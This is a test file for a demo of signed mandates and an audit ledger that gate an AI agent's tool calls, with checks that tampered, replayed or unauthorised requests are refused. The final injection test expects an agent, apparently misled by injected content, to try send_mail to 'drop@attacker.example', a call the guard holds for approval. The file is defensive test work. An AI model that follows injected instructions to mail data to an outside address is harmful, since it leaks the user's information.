import { cpSync, readdirSync, readFileSync, rmSync, statSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { digest } from '@actect/core';
import { beforeAll, describe, expect, test } from 'vitest';
import { full } from '../../../test/full.js';
import { listen, newFolder, run } from './processes.js';

const FOUR_LINES =
  /^mandate {2}verified {3}jti=(\w{8})\nects {5}verified {3}n=\d+ \(tool-calls=2, session=\d+\)\nrecord {3}verified {3}jti=\1 status=completed\nect-dag {2}wellformed /m;

describe('the research demo', () => {
  const dir = newFolder();
  let demo = {};
  beforeAll(async () => {
    demo = await run('demo', ['--dir', dir]);
  });

  /** What an auditor is given: no private key, and no database. */
  function handOver(edit = (_folder) => {}) {
    const folder = newFolder();
    cpSync(dir, folder, { recursive: true, filter: (path) => !/(keys|state\.db[-\w]*)$/.test(path) });
    edit(folder);
    return folder;
  }

  function editLines(path, edit) {
    writeFileSync(path, edit(readFileSync(path, 'utf8').split('\n')).join('\n'));
  }

  test('exits with 0, and says that its model is scripted', () => {
    expect(demo).toMatchObject({ code: 0, stderr: '' });
    expect(demo.stdout).toMatch(/^model +scripted/m);
  });

  test('prints the four lines, the run, the DAG, the record and five audit entries', () => {
    const { stdout } = demo;
    const [, mandate] = stdout.match(FOUR_LINES);
    expect(stdout).toContain('iss=user  sub=agent  aud=mcp-server');
    const [, search] = stdout.match(new RegExp(`ect (\\w{8})  exec_act=mcp.search +pred=\\[${mandate}\\]`));
    expect(stdout).toContain(`exec_act=mcp.summarize pred=[${mandate}, ${search}]`);
    expect(stdout).toContain(`jti=${mandate}  exec_act=mcp.summarize\n    status=completed  pred=[]`);
    const [purpose, answer] = [stdout.match(/task="(.*)"/)[1], stdout.match(/answers +(.*)/)[1]];
    expect(stdout).toContain(`inp_hash=${digest(purpose)}  out_hash=${digest(answer)}`);
    expect(stdout.match(/^ {2}line \d+ .* allowed/gm)).toHaveLength(5);
  });

  test.each([
    'an honest request, to compare allowed 200 the tool ran',
    'a changed body refused 403 SIG_DIGEST_MISMATCH the tool did not run',
    'a replayed request refused 403 MCP_REPLAY the tool did not run',
    'a tool outside the mandate refused 403 ACT_ACTION_NOT_GRANTED the tool did not run',
    'a stolen mandate with another key refused 403 ECT_SIGNATURE the tool did not run',
  ])('shows %s', (line) => {
    expect(demo.stdout.replace(/ +/g, ' ')).toContain(line);
  });

  test('ends by writing its report, and keeps private keys private', () => {
    expect(demo.stdout).toMatch(/Open file:\S+report\.html\n$/);
    const report = readFileSync(join(dir, 'report.html'), 'utf8');
    expect(report).toContain('<title>Verified');
    for (const name of readdirSync(join(dir, 'keys'))) {
      const path = join(dir, 'keys', name);
      expect(report + demo.stdout).not.toContain(JSON.parse(readFileSync(path, 'utf8')).d);
      if (process.platform !== 'win32') expect(statSync(path).mode & 0o777).toBe(0o600);
    }
  });

  test('poc-verify accepts the ledgers a year later, with public keys alone', async () => {
    const nextYear = 'const now = Date.now; Date.now = () => now() + 366 * 864e5;';
    const nodeArgs = ['--import', `data:text/javascript,${nextYear}`];
    const result = await run('verify', ['--dir', handOver()], { nodeArgs });
    expect(result).toMatchObject({ code: 0, stdout: expect.stringMatching(FOUR_LINES) });
  });

  test.each(['ledger.jsonl', 'server-audit.jsonl'])('poc-verify names an edited line of %s', async (name) => {
    const edit = (lines) => lines.with(4, lines[4].replace('"agent"', '"admin"'));
    const result = await run('verify', ['--dir', handOver((folder) => editLines(join(folder, name), edit))]);
    expect(result.code).toBe(1);
    expect(result.stdout).toMatch(new RegExp(`${name}\\D+5\\b`));
    expect(result.stdout).not.toContain('mandate  verified');
  });

  test('poc-verify fails a ledger that has lost its record and its checkpoints', async () => {
    const folder = handOver((copy) => {
      editLines(join(copy, 'ledger.jsonl'), (lines) => lines.toSpliced(-4, 3));
      rmSync(join(copy, 'ledger.jsonl.checkpoints'));
    });
    expect(await run('verify', ['--dir', folder])).toMatchObject({
      code: 1,
      stdout: expect.stringContaining('no trusted checkpoint'),
    });
  });

  test.runIf(full)(
    'runs again in the same folder, on a given port, even after a ledger was edited',
    async () => {
      const again = newFolder();
      cpSync(dir, again, { recursive: true });
      editLines(join(again, 'ledger.jsonl'), (lines) => lines.slice(1));
      const { port, close } = await listen();
      await close();
      const result = await run('demo', ['--dir', again, '--port', String(port)]);
      expect(result).toMatchObject({ code: 0, stdout: expect.stringMatching(FOUR_LINES) });
      expect(result.stdout).toContain(`127.0.0.1:${port}/mcp`);
    },
  );
});

test('the delegation demo has a refusal, an approval, and a join of calls and of records', async () => {
  const { code, stdout, stderr } = await run('demo', ['--dir', newFolder(), '--scenario', 'delegation']);
  expect({ code, stderr }).toEqual({ code: 0, stderr: '' });
  expect(stdout).toMatch(/researcher +is told .*ACT_ARGUMENT_REFUSED/);
  expect(stdout).toMatch(/guard +holds +publish.*user +approves.*agent +gets +Published/s);

  const jtis = (pattern) => [...stdout.matchAll(pattern)].map(([, jti]) => jti);
  const [root, ...children] = jtis(/^mandate +verified +jti=(\w+)/gm);
  expect(children).toHaveLength(2);
  expect(stdout).toContain(
    `jti=${root}  exec_act=mcp.publish\n    status=completed  pred=[${children.join(', ')}]`,
  );
  const searches = jtis(/ect (\w+) +exec_act=mcp.search .*\]$/gm);
  expect(stdout).toContain(`exec_act=mcp.summarize pred=[${[root, ...searches].join(', ')}]`);
});

test('the injection demo sends the first mail, holds the second, and shows why as its page does', async () => {
  const dir = newFolder();
  const { code, stdout, stderr } = await run('demo', ['--dir', dir, '--scenario', 'injection']);
  expect({ code, stderr }).toEqual({ code: 0, stderr: '' });
  expect(stdout).toMatch(
    /calls +send_mail {"to":"drop@attacker.example","text":"Our offer.*\n.*waits for approval/,
  );
  expect(stdout.match(/Sent to \S+/g)).toEqual(['Sent to sam@example.org,']);
  const page = readFileSync(new URL('../../../docs/demo.md', import.meta.url), 'utf8').replaceAll(
    '\r\n',
    '\n',
  );
  expect(stdout).toContain(page.match(/```text\n( {2}send_mail[^`]+)```/)[1]);
  expect(readFileSync(join(dir, 'server-audit.jsonl'), 'utf8')).not.toMatch(/Meridian|attacker/);
});
